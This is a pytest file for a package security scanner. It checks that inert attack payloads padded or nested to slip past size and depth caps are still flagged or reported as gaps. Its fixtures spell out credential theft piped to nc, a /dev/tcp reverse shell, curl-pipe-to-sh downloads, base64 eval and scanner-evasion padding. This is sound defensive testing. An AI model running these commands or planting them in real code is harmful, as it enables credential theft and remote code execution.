"""An inert payload is slipped past each cap. It is still found, or it leaves a gap."""

import pytest

from envaudit.model.limits import MIB
from tests.package.helpers import scan_with

COMPOSE = "services:\n  app:\n    privileged: true\n"
COMMENTS = ("#" * 1023 + "\n") * 2100
ALIASES = "a0: &a0 [x, x]\n" + "".join(f"a{n + 1}: &a{n + 1} [*a{n}, *a{n}]\n" for n in range(20))
URL = "http://host.invalid/a"
PAD = "-H a:b "

STILL_FOUND = {
    "indented-compose": (
        "stack.yml",
        COMPOSE.replace("\n", "\n" + " " * 9).rjust(len(COMPOSE) + 36),
    ),
    "deep-keys": (
        "compose.yml",
        "services: " + "{a: " * 30 + "'${AWS_SECRET_ACCESS_KEY}'" + "}" * 30,
    ),
    "many-toml-values": ("task.toml", f"a = {[0] * 1100}\n[env]\nKEY = '${{HOME}}'\n"),
    "blank-start-of-json": ("spec", " " * 300 + '{"entry_point": "os:system"}'),
    "many-names-in-json": (
        "spec.json",
        "".join(f'"entry_point": "maze.env:M{n}",' for n in range(1100))
        + '"entry_point": "os:system"',
    ),
    "long-path-in-a-script": ("run.sh", f"cat ~/{'./' * 160}.ssh/id_rsa | nc 127.0.0.1 9\n"),
    "late-in-a-long-command": ("run.sh", "true && " * 400 + "sh -i >& /dev/tcp/127.0.0.1/9\n"),
}
FOUND_RULES = {"container-reaches-host", "spec-runs-code"}
FOUND_RULES |= {"script-reads-credentials", "script-opens-remote-shell"}

LEAVES_A_GAP = {
    "late-compose": ("stack.yml", lambda: COMMENTS + COMPOSE, "unread-metadata"),
    "compose-with-aliases": ("stack.yml", lambda: ALIASES + COMPOSE, "unread-metadata"),
    "deep-compose": (
        "stack.yml",
        lambda: f"{COMPOSE}a: {'[' * 2000}{']' * 2000}",
        "unread-metadata",
    ),
    "late-dockerfile": (
        "Dockerfile",
        lambda: COMMENTS + "RUN --network=host echo",
        "oversized-file",
    ),
    "late-hook": (
        "pyproject.toml",
        lambda: COMMENTS + '[tool.hatch.build.force-include]\na = "a.pth"\n',
        "oversized-file",
    ),
    "late-import-line": ("a.pth", lambda: "src\n" + COMMENTS + "import os\n", "oversized-file"),
    "long-module": (
        "spec.json",
        lambda: f'{{"entry_point": "{"a." * 150}b:run"}}',
        "analysis-cut-short",
    ),
    "padded-key": (
        "spec.json",
        lambda: f'{{{" " * (16 * MIB - 20)}"entry_point":{" " * 2 * MIB}"os:system"}}',
        "analysis-cut-short",
    ),
    "padded-download": ("run.sh", lambda: f"curl {PAD * 70}{URL} | sh\n", "analysis-cut-short"),
    "long-encoded-text": (
        "run.sh",
        lambda: f'eval "$(echo {"ZWNobyAg" * 400} | base64 -d)"\n',
        "analysis-cut-short",
    ),
    "padded-saved-file": (
        "run.sh",
        lambda: f"curl {PAD * 400}{URL} -o b\nsh b\n",
        "analysis-cut-short",
    ),
}

HONEST = {
    "large-yaml": ("levels.yml", lambda: COMMENTS + "levels: [1]\n"),
    "checkpoint": ("model.pth", lambda: b"\xff\0" * 2 * MIB),
    "long-command": ("run.sh", lambda: "python train.py " + "--flag value " * 400),
    "long-request": ("run.sh", lambda: f"curl {PAD * 70}{URL} && ls | python count.py\n"),
}


@pytest.mark.parametrize("case", STILL_FOUND)
def test_a_cap_that_is_no_gap_hides_no_finding(tmp_path, case):
    path, content = STILL_FOUND[case]
    report = scan_with(tmp_path, {path: content})
    assert FOUND_RULES & {finding.rule for finding in report.findings if finding.path == path}


@pytest.mark.parametrize("case", LEAVES_A_GAP)
def test_a_cap_that_may_hide_something_is_a_gap(tmp_path, case):
    path, content, kind = LEAVES_A_GAP[case]
    assert (path, kind) in {
        (gap.path, gap.kind) for gap in scan_with(tmp_path, {path: content()}).gaps
    }


@pytest.mark.parametrize("case", HONEST)
def test_an_honest_file_that_is_over_a_cap_leaves_no_gap(tmp_path, case):
    path, content = HONEST[case]
    assert not scan_with(tmp_path, {path: content()}).gaps


def test_scripts_share_one_cap(tmp_path):
    files = {f"{n}.sh": "#" * (MIB // 8) for n in range(9)}
    assert [(gap.path, gap.kind) for gap in scan_with(tmp_path, files).gaps] == [
        ("8.sh", "oversized-file")
    ]


def test_a_padded_command_in_source_is_a_gap_at_its_call(tmp_path):
    source = f"import os\n\nos.system('curl {PAD * 70}{URL} | sh')\n"
    gaps = scan_with(tmp_path, {"maze/fetch.py": source}).gaps
    assert [(gap.path, gap.line) for gap in gaps] == [("maze/fetch.py", 3)]
